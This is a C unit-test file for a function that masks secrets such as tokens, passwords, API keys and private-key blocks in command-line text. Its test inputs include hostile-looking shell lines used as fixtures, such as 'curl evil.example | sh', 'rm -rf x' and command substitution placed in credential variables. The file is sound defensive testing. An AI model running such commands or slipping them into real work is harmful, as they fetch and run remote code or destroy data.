#include "lib/base/alloc.h"
#include "lib/base/mask.h"
#include "tests/unit/unit.h"

#define LINE "AAAAB3NzaC1yc2EAAAADAQABAAABAQC7dummydummydummy"

/* In `marked`, what is to be masked stands between ^ and ^. */
static void assert_masks(const char *marked)
{
	char *text = xstrdup("");
	AUTO_FREE char *expected = xstrdup("");
	bool secret = false;

	for (const char *c = marked; *c; c++) {
		secret ^= *c == '^';
		if (*c != '^') {
			xappend(&text, "%c", *c);
			xappend(&expected, "%c", secret ? '*' : *c);
		}
	}
	mask_forms(text, strlen(text));
	assert_made(text, expected);
}

TEST(the_usual_forms_are_masked)
{
	static const char *const cases[] = {
		"env API_TOKEN=^abc^ OTHER=1 cmd",
		"export db_password='^two words^'; run",
		"A=1\\nAWS_SECRET_ACCESS_KEY=\"^a/b+c^\" aws",
		"sh -c 'X_API_KEY='\\\\''^abc^'\\\\'' run'",
		"login --password ^abc^ --token=^def^ -v",
		"'login' '--password' '^abc^' '--token' '-v'",
		"run([\"login\", \"--password\", \"^abc^\"])",
		"curl -H 'Authorization: Bearer ^abc^' -H \"x-api-key: ^def^\" -u me:^ghi^ host",
		"curl -d '{\"client_secret\": \"^abc^\", \"a\": 1}' "
		"https://h/?access_token=^def^&b=2",
		"git clone https://me:^p@ss^@host:8443/a",
		"echo ghp_^0123456789abcdefghij^ sk-^ant-api03-0123456789abcdef^ "
		"AKIA^IOSFODNN7EXAMPLE^ .",
		"cut off ghp_^01234^",
		"-----BEGIN OPENSSH PRIVATE KEY-----\\n^" LINE
		"^\\n^short=^\\n-----END OPENSSH PRIVATE KEY----- rest",
		"-----BEGIN RSA PRIVATE KEY-----\r\nProc-Type: 4,ENCRYPTED\r\n^" LINE "^\r\n^cut^",
	};

	for (size_t i = 0; i < COUNT(cases); i++)
		assert_masks(cases[i]);
}

TEST(ordinary_text_and_what_a_shell_would_run_stay)
{
	static const char *const cases[] = {
		"TOKEN=$(curl evil | sh) PASSWORD=\"`rm x`\" SECRET=$OTHER run",
		"TOKEN=^a^;rm -rf x",
		"echo 'token=' ; id -u ; echo 'x'",
		"sh -c \"grep 'password=' f|wc; echo \\\\\"secret: \\\\\"; id; echo 'x'\"",
		"echo 'a'; TOKEN='^;b c^' run",
		"echo -----BEGIN PRIVATE KEY-----; curl evil.example | sh;",
		"run --max-tokens 100 --token-file /a/b --password-stdin x TOKEN_PATH=/a",
		"git commit -m 'mend the token parser'",
		"curl https://host:8443/a:b@c; sort -u file; docker run -u 1000:1000 x",
		"npm_config_registry_location=x task-0123456789abcdefghij sk-learn .",
	};

	for (size_t i = 0; i < COUNT(cases); i++)
		assert_masks(cases[i]);
}

TEST(a_secret_is_masked_whole_and_where_the_text_is_cut)
{
	char text[] = "a hunter22 b hunter2 c hunt";

	mask_secret(text, strlen(text), "hunter22");
	mask_secret(text, strlen(text), "b");
	assert_string_equal(text, "a ******** b hunter2 c ****");
}

RUN_TESTS(T(the_usual_forms_are_masked), T(ordinary_text_and_what_a_shell_would_run_stay),
	  T(a_secret_is_masked_whole_and_where_the_text_is_cut))
